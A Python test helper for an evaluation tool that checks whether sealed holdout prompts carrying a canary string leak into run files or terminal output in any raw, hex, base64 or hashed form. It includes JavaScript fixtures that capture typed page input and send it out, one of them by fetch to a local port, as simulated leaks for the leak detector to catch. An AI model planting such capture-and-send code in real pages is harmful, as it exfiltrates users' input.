"""A project with packs that contain canary text."""

import base64
import hashlib
import json

import pytest

from gate_action.storage.plan_files import load_plan
from gate_action.storage.run_directory import RunDirectory
from prompt_bank.case import FocusArea, Pool
from prompt_bank.family import Family
from prompt_bank.packs.holdout_key import KEY_VARIABLE, HoldoutKey
from prompt_bank.packs.starter import make_pack
from tests.gate_action.policies import CASE_COUNTS
from tests.gate_action.registry.commands import save_packs
from tests.prompt_bank.packs.samples import CANARY, CUSTOM_FAMILY
from tests.support import SHORT_TIMEOUTS, App

HOLDOUT_POLICY = f'version = "test"\n{CASE_COUNTS}'
# Each snippet replaces `LEAK` in `LEAK_SCRIPT`, and runs only when the page receives a sealed prompt.
LEAKS = {
    "remote_request": 'fetch("http://127.0.0.1:PORT/" + encodeURIComponent(seen)).catch(() => {});',
    "transcript_mismatch": 'setInterval(() => { document.querySelector("#response").textContent = seen; }, 5);',
}
LEAK_SCRIPT = """
document.addEventListener("input", ({ target: { value: seen } }) => {
  if (!seen.includes("canary")) return;
  console.error(seen);
  document.title = seen;
  fetch("/" + encodeURIComponent(seen));
  LEAK
  throw new Error(seen);
}, true);
"""


def build_canary_family(area):
    scored_as = 'scored_as = "short_reasoning"' if area is FocusArea.CROSS_FAMILY_RANDOMIZED else ""
    text = CUSTOM_FAMILY.replace('"short_reasoning"', f'"{area}"\n{scored_as}').replace("-id", f"-{area}")
    return Family(text, "own.toml")


class HoldoutProject:
    """A project with a starter shadow pack, and a sealed pack in which every family contains the canary."""

    def __init__(self, directory, wasm):
        self.app = App(directory, wasm)
        self.app.write_policy(HOLDOUT_POLICY + SHORT_TIMEOUTS)
        self.key_file = directory / "key.txt"
        self.env = {KEY_VARIABLE: str(self.key_file)}
        self.packs = {
            Pool.SHADOW: make_pack(Pool.SHADOW),
            Pool.SEALED: make_pack(Pool.SEALED, map(build_canary_family, FocusArea), starter=False),
        }
        key = HoldoutKey.generate()
        key.save(self.key_file)
        save_packs(self.app.path, self.packs.values(), key)

    def get_pack_path(self, pool):
        return self.app.path / "eval-packs" / f"{pool}.age"

    def run(self, mode, *arguments):
        return self.app.run("--mode", mode, *arguments, env=self.env)

    def load_decrypted_plan(self, run):
        with pytest.MonkeyPatch.context() as patch:
            patch.setenv(KEY_VARIABLE, str(self.key_file))
            return load_plan(RunDirectory(run.directory))

    def assert_nothing_leaked(self, run):
        plan = self.load_decrypted_plan(run)
        cases = [slot.case for slot in plan.slots.values() if slot.pool.is_holdout]
        assert any(CANARY in case.prompt for case in cases)
        texts = {CANARY, self.key_file.read_text().strip()}
        texts |= {text for case in cases for text in (case.prompt, case.template_id)}
        texts |= {case.reference for case in cases if case.holdout_pool is Pool.SEALED}
        secrets = [*(pack.secret for pack in self.packs.values()), *plan.run_keys.seeds.values()]
        needles = {
            form
            for text in texts
            for form in (*iter_encodings(text.encode()), *compute_digests(text.encode()))
        }
        needles |= {
            form for secret in (*secrets, plan.run_keys.cipher_key) for form in iter_encodings(secret)
        }
        # The tiny model's token ids are the bytes of the text.
        needles |= {separator.join(b"%d" % byte for byte in CANARY.encode()) for separator in (b",", b", ")}
        files = [*run.directory.rglob("*"), *(self.app.path / "eval-registry").rglob("*")]
        public = {path: path.read_bytes() for path in files if path.is_file()}
        public["the terminal"] = (run.stdout + run.stderr).encode()
        assert not [
            (source, needle) for source, data in public.items() for needle in needles if needle in data
        ]


def iter_encodings(data):
    yield from (data, data.hex().encode(), json.dumps(data.decode("latin-1"))[1:-1].encode())
    for offset in range(3):
        aligned = data[offset:]
        yield base64.b64encode(aligned[: len(aligned) // 3 * 3])


def compute_digests(data):
    return hashlib.sha256(data).hexdigest().encode(), base64.b64encode(hashlib.sha256(data).digest())
